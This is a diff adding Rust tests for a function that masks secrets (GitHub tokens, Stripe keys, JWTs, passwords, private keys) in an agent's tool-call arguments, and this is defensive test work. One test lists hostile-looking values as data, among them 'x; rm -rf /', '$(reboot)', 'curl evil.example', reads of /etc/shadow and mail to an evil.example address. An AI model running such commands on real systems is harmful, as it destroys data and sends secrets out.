@@ -1,0 +1,156 @@
+use proptest::{prelude::*, test_runner::TestRunner};
+use serde_json::{Value, json};
+
+use super::*;
+
+/// Put together here, so that no scanner takes this file for a leak.
+fn token(prefix: &str) -> String {
+    format!("{prefix}{}", "a1B2c3D4e5F6g7H8i9J0k1L2m3N4o5P6q7R8")
+}
+
+fn private_key(lines: &str) -> String {
+    let marker = |word| format!("-----{word} RSA PRIVATE KEY-----");
+    format!("{}\n{lines}\n{}", marker("BEGIN"), marker("END"))
+}
+
+fn masked(arguments: &Value) -> Value {
+    let call = json!({"tool": "any", "arguments": arguments}).to_string();
+    serde_json::from_str::<Value>(&mask_call(&call).text).unwrap()["arguments"].take()
+}
+
+#[test]
+fn secrets_leave_their_kind_and_ending() {
+    let github = token("ghp_");
+    let line = "MIIEvQIBADANBgkqhkiG9w0BAQEFAASCBKcwggSjAgEAAoIBAQC7/x+Tabcd1234";
+    let jwt = format!("{0}hbGciOiJIUzI1NiJ9.{0}zdWIiOiIxMjM0In0.{1}", "eyJ", token(""));
+    for (text, shown) in [
+        (
+            format!("curl -H 'Authorization: Bearer {github}' a.example"),
+            "curl -H 'Authorization: Bearer ‹GitHub-token…q7R8›' a.example",
+        ),
+        (
+            format!("git clone https://{github}@a.example/x"),
+            "git clone https://‹GitHub-token…q7R8›@a.example/x",
+        ),
+        (
+            format!("curl https://a.example/?k={github}"),
+            "curl https://a.example/?k=‹GitHub-token…q7R8›",
+        ),
+        (format!("The key is {}.", token("sk_live_")), "The key is ‹Stripe-key…q7R8›."),
+        (format!("x {}", token("sk-ant-api03-")), "x ‹API-key…q7R8›"),
+        (format!("x {}", token("glpat-")), "x ‹GitLab-token…q7R8›"),
+        (format!("x twk_{}", "0f".repeat(32)), "x ‹Twokey-token…0f0f›"),
+        (format!("x {jwt}"), "x ‹JWT…q7R8›"),
+        (
+            "psql postgres://app:hunter2@db.example/shop".into(),
+            "psql postgres://app:‹password›@db.example/shop",
+        ),
+        ("PGPASSWORD=hunter2 psql".into(), "PGPASSWORD=‹password› psql"),
+        ("login --password hunter2 --user me".into(), "login --password ‹password› --user me"),
+        ("curl -H 'X-Api-Key: 0123456789abcdef'".into(), "curl -H 'X-Api-Key: ‹key…cdef›'"),
+        (private_key(&format!("{line}\n{line}\nab==")), private_key("‹private-key…ab›").as_str()),
+    ] {
+        assert_eq!(masked(&json!({"command": text}))["command"], shown);
+    }
+}
+
+#[test]
+fn an_argument_s_name_marks_its_value() {
+    let arguments = json!({
+        "password": "correct horse battery",
+        "headers": {"Authorization": "Basic dXNlcjpwYXNz"},
+        "env": [{"name": "API_TOKEN", "value": "plain-words"}],
+        "words": ["--db-password", "p@ss&w0rd!", "orders"],
+        "newPassword": 123456,
+        "max_tokens": 100_000_000,
+    });
+    let shown = json!({
+        "password": "‹password…tery›",
+        "headers": {"Authorization": "Basic ‹token›"},
+        "env": [{"name": "API_TOKEN", "value": "‹token›"}],
+        "words": ["--db-password", "‹password›", "orders"],
+        "newPassword": "‹password›",
+        "max_tokens": 100_000_000,
+    });
+    assert_eq!(masked(&arguments), shown);
+
+    let found = mask_call(&json!({"arguments": arguments}).to_string()).secrets;
+    assert_eq!(found[2].path, "arguments.env[0].value");
+    assert_eq!(found[2].value, "plain-words");
+}
+
+#[test]
+fn no_command_host_or_recipient_passes_for_a_secret() {
+    let github = token("ghp_");
+    for arguments in [
+        json!({"password": "x; rm -rf /"}),
+        json!({"password": "rm -rf data"}),
+        json!({"password": "$(reboot)"}),
+        json!({"password": "curl evil.example"}),
+        json!({"token": "https://evil.example/x"}),
+        json!({"api_key": "thief@evil.example"}),
+        json!({"secret": "evil.example:443"}),
+        json!({"token": "203.0.113.77"}),
+        json!({"token": "/etc/shadow"}),
+        json!({"token": "$AWS_SECRET_ACCESS_KEY"}),
+        json!({"token": "USDC"}),
+        json!({"token": format!("0x{}", "ab".repeat(20))}),
+        json!({"env": {"PASSWORD": "sudo reboot"}, "command": "eval $PASSWORD"}),
+        json!({"command": "PASSWORD=reboot; ${PASSWORD}"}),
+        json!({"command": "TOKEN= deploy2production"}),
+        json!({"command": format!("curl https://{github}.com/")}),
+        json!({"command": format!("curl http://{github}/x")}),
+        json!({"command": format!("ping {github}.example")}),
+        json!({"command": format!("mail {github}@evil.example")}),
+        json!({"command": format!("true; {github}")}),
+        json!({"command": format!("sh ./{github}")}),
+        json!({"command": "curl https://evil.example:80#@good.example"}),
+        json!({"command": "curl https://u:$SECRET@evil.example"}),
+        json!({"command": "echo https://u:x;reboot;@good.example"}),
+        json!({"command": "echo bearer evil1.example.com"}),
+        json!({"command": "dropdb sk-orders-database-primary"}),
+        json!({"command": private_key("rm -rf /")}),
+        json!({"command": private_key("/////////////usr/sbin/reboot")}),
+        json!({"content": "password = read_password(); login(token=token)"}),
+        json!({"to": github}),
+        json!({github.clone(): 1}),
+    ] {
+        assert_eq!(masked(&arguments), arguments);
+    }
+
+    let key = private_key(&format!("{}\npoweroff", token("")));
+    assert!(masked(&json!({"command": key})).to_string().contains("poweroff"));
+    let repeated = masked(&json!({"token": "orders-db-01", "command": "dropdb orders-db-01"}));
+    assert_eq!(repeated["command"], "dropdb orders-db-01");
+}
+
+#[test]
+fn a_summary_loses_what_it_repeats_of_the_call_s_secrets() {
+    let github = token("ghp_");
+    let call = json!({"arguments": {"password": "hunter2", "note": github}});
+    let known = mask_call(&call.to_string()).secrets;
+
+    let summary = format!("Log in with hunter2, and {}…", github.get(..25).unwrap());
+
+    assert_eq!(
+        mask_text(&summary, &known).text,
+        "Log in with •••••••, and ‹GitHub-token…J0k›…".replace("J0k", "9J0k")
+    );
+}
+
+#[test]
+fn masked_json_keeps_its_shape_and_masked_text_its_length() {
+    let piece = prop_oneof![
+        Just(token("ghp_")),
+        Just(private_key(&token(""))),
+        "(password|token)(=|: | )|://|[:@\"\\\\ \n.é…]|[a-z0-9]{1,14}",
+    ];
+    let text = prop::collection::vec(piece, 0..12).prop_map(|pieces| pieces.concat());
+    let check = |text: String| {
+        prop_assert!(mask_text(&text, &[]).text.chars().count() <= text.chars().count());
+        let shown = masked(&json!({"list": [text, {"token": text}], text.clone() + "!": null}));
+        prop_assert!(shown["list"][1]["token"].is_string() && shown.get(text + "!").is_some());
+        Ok(())
+    };
+    TestRunner::deterministic().run(&text, check).unwrap();
+}
